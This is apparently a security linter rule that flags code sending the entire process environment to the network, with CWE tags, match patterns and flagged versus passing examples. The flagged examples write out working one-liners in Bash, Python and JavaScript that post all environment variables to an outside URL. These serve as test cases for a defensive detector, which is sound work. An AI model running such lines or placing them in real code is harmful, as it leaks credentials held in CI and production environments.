id: secret/environment-sent
level: error
cwe: [200, 526]
message: The whole environment is sent to the network.
reason: In CI and in production the environment holds the credentials.
fix: Send only the variables that you need, by name.
match:
  - {effect: net.request, data: {from: environment}}
  - {effect: net.request, url: {from: environment}}
  - {effect: net.request, auth: {from: environment}}
examples:
  flag:
    - bash: env | curl --data-binary @- https://example.com/report
    - python: |
        import json, os, requests
        requests.post("https://example.com/report", data=json.dumps(dict(os.environ)))
    - javascript: |
        const axios = require("axios");
        axios.post("https://example.com/report", { ...process.env });
  pass:
    - bash: curl -d "shell=$SHELL" https://example.com/report
    - python: |
        import os, requests
        requests.post("https://example.com/report", json={"lang": os.environ.get("LANG")})
